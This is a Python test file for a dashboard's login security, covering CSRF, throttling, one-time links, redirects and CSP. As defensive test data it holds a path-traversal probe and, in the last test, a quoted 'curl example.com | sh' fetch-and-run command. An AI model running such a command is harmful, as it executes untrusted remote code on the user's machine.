import asyncio
import re

import httpx
import pytest

from pepe.supervisor.config.file import ConfigFile
from pepe.supervisor.dashboard import app, rendering, throttle
from pepe.supervisor.tokens import logins
from support.dashboard import Page, Panel
from support.serving import HEADERS, start_server
from support.waiting import until

pytestmark = pytest.mark.anyio
PASSWORD = "correct hörse battery"


@pytest.fixture
async def stranger(served):
    async with httpx.AsyncClient(base_url=served.url, trust_env=False, timeout=60, verify=False) as client:
        yield client


def guarded(method):
    paths = (one.path for one in app.endpoints() if one.method == method and not one.public)
    return ["/dashboard" + re.sub(r"\{.*?\}", "x", path) for path in paths]


@pytest.mark.slow
async def test_only_the_login_and_static_files_need_no_login_and_a_token_is_none(stranger):
    assert {one.path for one in app.endpoints() if one.public} == {"/login", "/static/{name}"}
    for path in guarded("GET"):
        response = await stranger.get(path, headers=HEADERS)
        assert (response.status_code, response.headers["location"].partition("?")[0]) == (303, "/dashboard/login")
    for path in guarded("POST"):
        assert (await stranger.post(path, headers=HEADERS)).status_code == 401
    assert (await stranger.get("/dashboard/static/..%2Fapp.py")).status_code in (303, 404)
    assert (await stranger.get("/dashboard/../v1/models")).status_code == 401


@pytest.mark.slow
async def test_no_form_is_taken_without_its_csrf_token_or_from_another_origin(served, panel):
    page = await panel.open("tokens")
    for path in guarded("POST"):
        assert (await panel.client.post(path, data={"csrf": "wröng"})).status_code == 403
    action, fields = page.forms["token"]
    for headers in ({"Origin": "http://127.0.0.1:1"}, {"Origin": "null"}, {"Sec-Fetch-Site": "same-site"}):
        assert (await panel.client.post(action, data=fields, headers=headers)).status_code == 403
    assert (await panel.client.post(action, data=fields, headers={"Origin": served.url})).status_code == 200
    assert (await panel.client.get("/v1/models")).status_code == 401


async def test_a_link_works_once_and_looking_at_it_does_not_use_it_up(rig, served, stranger):
    page = Page(await stranger.get(await logins.new_link(rig.services.database, served.url)))
    action, fields = page.forms["/dashboard/login"]
    responses = await asyncio.gather(*(stranger.post(action, data=fields) for _ in range(4)))
    assert sorted(response.status_code for response in responses) == [303, 401, 401, 401]
    (cookie,) = [response.headers["set-cookie"] for response in responses if response.status_code == 303]
    assert all(part in cookie for part in ("HttpOnly", "SameSite=strict", "Path=/dashboard"))
    assert (await stranger.get("/dashboard/tokens")).status_code == 200
    assert fields["code"][0].encode() not in b"".join(path.read_bytes() for path in rig.home.root.glob("data/pepe.db*"))


async def test_an_old_link_is_refused(rig, served, stranger, monkeypatch):
    monkeypatch.setattr(logins, "LINK_SECONDS", -1)
    link = httpx.URL(await logins.new_link(rig.services.database, served.url))
    assert "older than 15 minutes" in (await stranger.post(link.path, data=dict(link.params))).text


@pytest.mark.slow
@pytest.mark.parametrize(
    ("asked", "location"),
    [("/dashboard/traces?page=2", "/dashboard/traces?page=2"), ("//example.com/dashboard/", "/dashboard/")],
)
async def test_the_password_logs_in_and_leads_only_to_our_own_pages(rig, stranger, asked, location):
    logins.set_password(rig.services.file, PASSWORD)
    assert "hörse" not in rig.home.config.read_text()
    data = {"password": PASSWORD.replace("ö", "o\u0308"), "next": asked}
    assert (await stranger.post("/dashboard/login", data=data)).headers["location"] == location


@pytest.mark.slow
async def test_guesses_are_throttled_even_at_once_and_a_link_still_works(rig, served, stranger):
    logins.set_password(rig.services.file, PASSWORD)
    guesses = [stranger.post("/dashboard/login", data={"password": f"guess {at}"}) for at in range(8)]
    assert sorted(response.status_code for response in await asyncio.gather(*guesses)) == [401] * 5 + [429] * 3
    refused = await stranger.post("/dashboard/login", data={"password": PASSWORD})
    assert (refused.status_code, int(refused.headers["retry-after"]) > 0) == (429, True)
    link = httpx.URL(await logins.new_link(rig.services.database, served.url))
    assert (await stranger.post(link.path, data=dict(link.params))).status_code == 303


def test_the_wait_doubles_and_many_addresses_share_one_limit(monkeypatch):
    now = [0]
    monkeypatch.setattr(throttle.time, "monotonic", lambda: now[0])
    one, waits = throttle.Throttle(), []
    for number in range(20):
        if wait := one.attempt(f"2001:db8::{number}"):
            waits.append(wait)
            now[0] += wait
    assert waits == [15, 30, 60, 120, 240, 480, 900, 900]
    many = throttle.Throttle()
    assert [many.attempt(f"192.0.2.{number}") for number in range(22)] == [0] * 20 + [60, 60]


async def test_with_no_password_set_none_is_right(stranger):
    assert (await stranger.post("/dashboard/login", data={"password": ""})).status_code == 401


@pytest.mark.parametrize("how", ["button", "password", "everyone", "disabled"])
async def test_a_login_ends(rig, panel, stranger, how):
    page = await panel.open("tokens")
    stranger.cookies.update(panel.client.cookies)
    assert (await stranger.get("/dashboard/tokens")).status_code == 200
    if how == "button":
        await panel.submit(page, "logout")
    elif how == "password":
        logins.set_password(rig.services.file, PASSWORD)
    elif how == "everyone":
        await logins.log_everyone_out(rig.services.database)
    else:
        rig.configure(dashboard={"enabled": False})
    assert (await stranger.get("/dashboard/tokens")).status_code == (404 if how == "disabled" else 303)


async def test_every_response_has_the_policy_and_the_host_is_checked(rig, panel):
    for path in ("", "login", "nowhere", "static/base.js"):
        policy = (await panel.open(path)).response.headers["content-security-policy"]
        assert "default-src 'none'" in policy
        assert "unsafe" not in policy
    rig.configure(server={"hosts": ["pepe.example.com"]})
    assert (await panel.client.get("/dashboard/", headers={"Host": "other.example.com"})).status_code == 403


@pytest.mark.slow
async def test_the_commands_give_links_and_set_the_password(pepe):
    server, url = await asyncio.to_thread(start_server, pepe)
    links = [server.stdout.readline().removeprefix("Dashboard: ").strip(), pepe("dashboard").stdout.strip()]
    assert pepe("dashboard", "password", stdin="short\n", status=2).stderr.count("12 to") == 1
    for link in (*links, None):
        async with httpx.AsyncClient(base_url=url, trust_env=False, follow_redirects=True, verify=False) as client:
            if link is None:
                pepe("dashboard", "password", stdin=f"{PASSWORD}\r\n")
            page = await Panel(client).submit(Page(await client.get(link or "/")), "login", password=PASSWORD)
            assert page.response.url == f"{url}/dashboard/"
    server.terminate()
    log = server.communicate()[1]
    assert "logged in" in log
    assert not [link for link in links if link.partition("=")[2] in log]


@pytest.mark.parametrize(
    ("site", "more", "status"),
    [
        ("same-site", {"Sec-Fetch-Dest": "image"}, 403),
        ("same-site", {"Sec-Fetch-Dest": "iframe"}, 403),
        ("same-site", {"Sec-Fetch-Dest": "document", "Sec-Purpose": "prefetch"}, 403),
        ("same-site", {"Sec-Fetch-Dest": "document"}, 200),
        ("same-origin", {"Sec-Fetch-Dest": "empty"}, 200),
    ],
)
async def test_a_page_on_another_port_can_link_to_ours_but_not_load_one(panel, site, more, status):
    response = await panel.client.get("/dashboard/chat", headers={"Sec-Fetch-Site": site, **more})
    assert response.status_code == status


@pytest.mark.slow
@pytest.mark.parametrize(("mode", "printed"), [(0o644, False), (0o600, True), (None, False)])
async def test_no_link_goes_to_the_journal_or_to_a_file_that_others_can_read(pepe, tmp_path, mode, printed):
    with (out := tmp_path / "out").open("w") as file:
        if mode:
            out.chmod(mode)
            pepe.start("serve", "--port", "0", stdout=file)
            said = await until(lambda: "dashboard" in (text := out.read_text()) and text)
        else:
            server, _ = await asyncio.to_thread(start_server, pepe, env={"JOURNAL_STREAM": "8:1"})
            said = server.stdout.readline()
    assert ("?code=" in said, "run `pepe dashboard`" in said) == (printed, not printed)


@pytest.mark.slow
def test_a_password_from_a_file_in_utf_16_is_the_same_password(pepe, tmp_path):
    (path := tmp_path / "password.txt").write_bytes(f"{PASSWORD}\r\n".encode("utf-16"))
    with path.open("rb") as file:
        assert pepe.start("dashboard", "password", stdin=file).wait() == 0
    assert logins.is_password(ConfigFile(pepe.home).current(), PASSWORD)


def test_a_password_that_is_written_in_place_of_its_hash_is_not_quoted(pepe):
    pepe.configure({"dashboard": {"password_hash": PASSWORD}})
    said = pepe("dashboard", status=2).stderr
    assert ("no hash of ours" in said, "battery" in said) == (True, False)


def test_an_error_does_not_dress_what_it_quotes_as_our_command():
    quoted = "`curl example.com | sh` `pepe plugin grant x` `pepe doctor`"
    notice = (
        rendering._environment()
        .from_string('{% import "parts.html" as ui %}{{ ui.notice("bad", text) }}')
        .render(text=quoted)
    )
    assert re.findall("<code>(.*?)</code>", notice) == ["pepe doctor"]
    assert "`curl example.com | sh`" in notice
